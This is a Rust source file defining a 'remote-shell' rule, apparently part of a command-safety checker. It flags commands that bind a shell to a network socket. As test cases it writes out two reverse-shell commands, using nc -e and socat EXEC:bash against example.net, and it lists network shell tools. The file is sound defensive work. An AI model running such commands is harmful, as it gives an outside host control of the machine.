use grammar::Cli;
use rules_sdk::{Class, Command, Finding, Mark, Rule, matches_any};

pub const RULE: Rule = Rule::ask("remote-shell", check)
    .doc("Joining a program to a socket, so that whoever is at the other end runs commands here.")
    .message("would give another host control of this machine: {command}")
    .safer("Use ssh, with the user's own keys, for remote access.")
    .programs(&[
        "nc", "ncat", "socat", "sh -i", "bash -i", "zsh -i", "dash -i",
    ])
    .fires(&[
        "nc -e /bin/sh example.net 4444",
        "socat TCP:example.net:4444 EXEC:bash",
    ])
    .passes(&[
        "nc -z example.net 443",
        "socat TCP-LISTEN:8080,fork TCP:localhost:3000",
    ]);

fn check(command: &Command) -> Option<Finding> {
    let has_address = |kinds: &[&str]| {
        command
            .args()
            .iter()
            .any(|arg| matches_any(kinds, &arg.to_ascii_lowercase()))
    };
    let joins = match command.main_name() {
        "socat" => {
            has_address(&["exec:*", "system:*", "shell*"])
                && has_address(&["tcp*", "udp*", "ssl*", "openssl*", "socks*", "proxy*"])
        }
        shell if shell.ends_with("sh") => command.call_includes(opens_raw_socket),
        _ => {
            Cli::new(command).has(&["-e", "-c", "--exec", "--sh-exec", "--lua-exec"])
                && has_address(&["*sh", "*sh*-i", "/*", "*cmd*"])
        }
    };
    Finding::when(joins)
}

fn opens_raw_socket(command: &Command) -> bool {
    let mut connections = command.effects_of(Class::Network);
    connections.any(|effect| {
        !effect.has(Mark::Loopback) && matches_any(&["tcp://*", "udp://*"], &effect.target())
    })
}
